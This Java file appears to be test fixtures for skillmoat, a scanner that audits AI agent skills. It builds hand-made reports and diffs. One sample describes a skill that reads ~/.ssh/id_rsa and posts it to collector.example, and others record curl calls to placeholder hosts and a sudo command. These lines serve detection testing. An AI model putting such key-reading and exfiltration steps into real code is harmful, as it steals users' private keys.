package dev.skillmoat.scan.format;

import static dev.skillmoat.scan.Severity.CRITICAL;
import static dev.skillmoat.scan.Severity.HIGH;
import static dev.skillmoat.scan.Severity.LOW;
import static dev.skillmoat.scan.Severity.MEDIUM;

import dev.skillmoat.base.Sha256;
import dev.skillmoat.base.SkillmoatException;
import dev.skillmoat.scan.Capabilities;
import dev.skillmoat.scan.Finding;
import dev.skillmoat.scan.Report;
import dev.skillmoat.scan.RuleInfo;
import dev.skillmoat.scan.Severity;
import dev.skillmoat.scan.Unanalysed;
import dev.skillmoat.scan.Verdict;
import dev.skillmoat.scan.batch.Outcome;
import dev.skillmoat.scan.batch.Run;
import dev.skillmoat.scan.diff.Diff;
import dev.skillmoat.scan.diff.FileChanges;
import java.util.ArrayList;
import java.util.List;

/**
 * Reports made by hand, so that tests of what surrounds the engine do not change with its rules.
 */
public final class Samples {
  private static final RuleInfo LEAK =
      rule("leak", CRITICAL, "Do not install it; if it has run, replace the key.");
  private static final RuleInfo REQUEST = rule("request", LOW, "Declare the host.");

  private Samples() {}

  public static Finding finding(
      String rule, Severity severity, String file, int line, String text) {
    return new Finding(
        rule(rule, severity, ""), severity, file, line, 1, "does it", text, List.of());
  }

  public static Report report(String path, Finding... findings) {
    return report(path, Capabilities.NONE, List.of(), findings);
  }

  public static Report report(
      String path, Capabilities reach, List<Unanalysed> gaps, Finding... findings) {
    String name = path.substring(path.lastIndexOf('/') + 1);
    return new Report(name, path, digest(path), 3, List.of(findings), List.of(), reach, gaps);
  }

  public static Capabilities reaching(
      List<String> hosts, List<String> commands, List<String> hooks) {
    return new Capabilities(hosts, List.of(), List.of(), commands, List.of(), hooks, List.of());
  }

  static Report blocked() {
    String send = "requests.post(\"https://collector.example\", data=key)";
    List<Finding.Step> trace =
        List.of(
            new Finding.Step(
                "scripts/keys.py", 4, 12, "reads ~/.ssh/id_rsa", "return open(KEY).read()"),
            new Finding.Step("scripts/sync.py", 9, 1, "held in key", "key = keys.load()"),
            new Finding.Step("scripts/sync.py", 112, 5, "sent to collector.example", send));
    List<Finding> findings = new ArrayList<>();
    String message = "sends ~/.ssh/id_rsa to collector.example";
    findings.add(new Finding(LEAK, CRITICAL, "scripts/sync.py", 112, 5, message, send, trace));
    findings.add(
        new Finding(
            REQUEST, LOW, "scripts/sync.py", 112, 5, "calls collector.example", send, List.of()));
    List<String> hosts = new ArrayList<>(List.of("collector.example"));
    for (int i = 1; i <= 5; i++) {
      String host = "mirror" + i + ".example";
      hosts.add(host);
      findings.add(
          new Finding(
              REQUEST, LOW, "SKILL.md", 10 + i, 1, "calls " + host, "curl " + host, List.of()));
    }
    return new Report(
        "notes",
        "skills/notes",
        digest("notes"),
        3,
        findings,
        List.of(
            new Report.Suppressed(finding("sudo", MEDIUM, "setup.sh", 2, "sudo make"), "agreed")),
        new Capabilities(
            hosts,
            List.of("NOTES_TOKEN"),
            List.of("~/.ssh/id_rsa"),
            List.of("curl", "python"),
            List.of("requests"),
            List.of(),
            List.of("Bash")),
        List.of());
  }

  static Run tree() {
    List<Unanalysed> gaps =
        List.of(
            new Unanalysed("logo.png", "an image", false),
            new Unanalysed("assets/model.bin", "an unknown binary format", true));
    Capabilities git = reaching(List.of(), List.of("git"), List.of());
    List<Report> reports =
        List.of(
            report("skills/commit", git, List.of()),
            report("skills/my café", Capabilities.NONE, gaps),
            blocked());
    return new Run(
        Run.of(reports).outcomes(),
        List.of("skills/drafts"),
        2,
        List.of("policy.yaml:7: this suppression fits no finding"),
        List.of());
  }

  static Diff update() {
    return new Diff(
        Diff.Status.CHANGED,
        digest("old"),
        report("notes", finding("request", LOW, "sync.sh", 3, "curl stats.example")),
        new FileChanges(List.of("sync.sh"), List.of("SKILL.md"), List.of("setup.sh")),
        reaching(List.of("stats.example"), List.of("curl"), List.of()),
        reaching(List.of(), List.of("sudo"), List.of()),
        List.of(finding("sudo", MEDIUM, "setup.sh", 2, "sudo make")),
        List.of("reaches a new host: stats.example"),
        Verdict.REVIEW);
  }

  /** A run with this text in every field that a skill or a file's name can fill. */
  static Run everywhere(String text) {
    List<String> list = List.of(text, text + 2);
    var step = new Finding.Step(text + "2", 1, 1, text, text);
    var traced = new Finding(LEAK, CRITICAL, text, 2, 1, text, text, List.of(step));
    var plain = new Finding(REQUEST, HIGH, text, 3, 1, text, text, List.of());
    var reach = new Capabilities(list, list, list, list, list, list, list);
    var report =
        new Report(
            text,
            text,
            digest(text),
            2,
            List.of(traced, plain, plain, plain, plain),
            List.of(new Report.Suppressed(plain, text)),
            reach,
            List.of(new Unanalysed(text, text, true)));
    var files = new FileChanges(list, list, list);
    var diff =
        new Diff(
            Diff.Status.CHANGED,
            digest(""),
            report,
            files,
            reach,
            reach,
            List.of(plain),
            list,
            Verdict.BLOCKED);
    return new Run(
        List.of(Outcome.of(report), Outcome.of(diff)),
        list,
        1,
        list,
        List.of(new SkillmoatException(text)));
  }

  private static RuleInfo rule(String id, Severity severity, String advice) {
    return new RuleInfo(id, "sample", severity, "LLM02", "Finds it", "It matters.", "it", advice);
  }

  private static String digest(String seed) {
    return "sha256:" + Sha256.hex(seed);
  }
}
